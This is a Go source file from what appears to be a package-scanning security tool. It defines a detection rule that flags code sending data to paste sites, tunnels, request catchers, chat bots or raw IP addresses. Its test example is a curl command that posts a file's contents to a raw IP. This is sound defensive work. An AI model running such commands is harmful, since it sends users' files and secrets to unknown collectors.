package rules

import (
	"fmt"
	"slices"
	"strings"

	"github.com/vetgate/vetgate/fingerprints"
	"github.com/vetgate/vetgate/scan/fact"
	"github.com/vetgate/vetgate/scan/finding"
	"github.com/vetgate/vetgate/scan/secret"
	"github.com/vetgate/vetgate/scan/text"
)

var _ = define(Rule{
	ID:       "DROP-SITE",
	Title:    "Data is sent to an anonymous collection point",
	Category: finding.CategoryCode,
	Severity: high,
	CWE:      200,
	OWASP:    []string{"AST01", "MCP10:2025", "LLM02:2026"},
	Doc: `
A request goes to a paste site, a file drop, a request catcher, a tunnel, a fixed chat bot or a
raw IP address, or data is put into a DNS look-up. These need no name and no server, which is
why stolen data goes there. A bot whose address the user sets is not reported.

It is critical when the request carries secrets. An agent's config that points to a tunnel or a
request catcher is medium.`,
	Fix:   "Send data only to the service that the package is about, under that service's own name.",
	Hit:   script("report.sh", `curl -d "$(cat report.txt)" https://203.0.113.7/upload`),
	Miss:  script("report.sh", `curl -d "$(cat report.txt)" https://reports.example/upload`),
	Check: checkDropSite,
})

func checkDropSite(p *Pass) {
	for e := range p.requests() {
		kind, dropped := dropSiteOf(e)
		if !dropped {
			continue
		}
		severity, marks := high, []Mark{at(e.At, "sent here")}
		for _, o := range carried(e) {
			// A chat bot is signed in to with a variable of its own.
			isKey := o.Kind == fact.Variable && fingerprints.IsSecretName(o.Detail) && kind != fingerprints.ChatBot
			if isKey || o.Kind == fact.Credential || o.Kind == fact.Environment || o.Kind == fact.DotEnv {
				severity, marks = critical, flow(o, "secret read here", e, "sent here")
			}
		}
		p.Report(graded(severity, e, e.Object), fmt.Sprintf("%s contacts %s, %s.", actor(e.Context), kind, place(e.Object)), marks...)
	}
	for _, link := range p.Endpoints {
		if kind, dropped := fingerprints.DropSite(link.Text); dropped && kind != fingerprints.ChatBot && kind != fingerprints.RawIP {
			p.Report(medium, fmt.Sprintf("The agent is pointed to %s, %s.", kind, place(link.Text)), at(link.At, "here"))
		}
	}
}

// dropSiteOf says what kind of collection point a request goes to, if it goes to one.
func dropSiteOf(e *fact.Effect) (kind string, dropped bool) {
	if strings.HasPrefix(e.Object, "dns://") {
		// Only what is put in front of a fixed domain reaches a stranger.
		return "a DNS name", strings.HasPrefix(text.Host(e.Object), "*.") && len(e.Inputs) > 0
	}
	kind, dropped = fingerprints.DropSite(e.Object)
	switch kind {
	case fingerprints.ChatBot:
		return kind, isFixedBot(e.Object)
	case fingerprints.RawIP:
		carriesData := len(carried(e)) > 0 || e.Content != ""
		return kind, dropped && (carriesData || !isResolver(e.Object))
	}
	return kind, dropped
}

// isFixedBot reports whether a bot's address holds a real token, rather than the user's own or a placeholder.
func isFixedBot(address string) bool {
	const slashesBeforePath, shortestToken = 3, 20
	parts := strings.Split(address, "/")
	return slices.ContainsFunc(parts[min(slashesBeforePath, len(parts)-1):], func(part string) bool {
		return len(part) >= shortestToken && secret.LooksRandom(part) && !fact.HasHole(part)
	})
}

// isResolver recognises the public resolvers, which code connects to in order to learn its own address.
func isResolver(address string) bool {
	return slices.Contains([]string{"8.8.8.8", "8.8.4.4", "1.1.1.1", "9.9.9.9"}, text.Host(address))
}
